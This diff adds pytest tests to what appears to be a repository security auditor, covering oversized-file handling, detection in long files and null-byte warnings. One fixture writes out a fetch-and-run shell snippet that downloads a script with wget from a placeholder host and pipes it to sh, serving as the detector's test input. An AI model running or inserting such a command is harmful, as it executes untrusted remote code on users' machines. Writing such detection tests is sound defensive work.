@@ -81,3 +81,29 @@ def test_threads_agree():
         pool.submit(warm)
         reports = list(pool.map(audit_tree, trees))
     assert reports == [audit_tree(tree) for tree in trees]
+
+
+@pytest.mark.parametrize(
+    ("name", "text"),
+    [
+        ("a.js", "eval(a); b = [" + "c," * 140_000 + "]"),
+        ("requirements.txt", "a\n" * 110_000),
+        ("package.json", '{"scripts": [' + "1," * 110_000 + "1]}"),
+        ("a.ipynb", '{"cells": [' + "{}," * 260_000 + "{}]}"),
+    ],
+    ids=range(4),
+)
+def test_what_would_take_too_much_memory_is_a_finding(name, text):
+    assert [finding.rule for finding in audit_tree(tree_of({name: text})).blocking()] == ["unreadable-file"]
+
+
+@pytest.mark.parametrize("lines", [25_700, 26_213, 26_300, 60_000])
+def test_a_long_document_is_read_across_its_parts(lines):
+    text = "some word\n" * lines + "```sh\nu=https://a.invalid/a\nwget -O b $u\nsh b\n```\n"
+    findings = audit_tree(tree_of({"a.md": text})).findings
+    assert [(finding.rule, finding.line) for finding in findings] == [("fetch-and-run", lines + 4)]
+
+
+def test_a_separator_byte_in_a_string_only_warns():
+    report = audit_tree(tree_of({"a.js": 'const key = parts.join("\0");\n'}))
+    assert (report.verdict(), [finding.rule for finding in report.findings]) == ("warn", ["unreadable-file"])
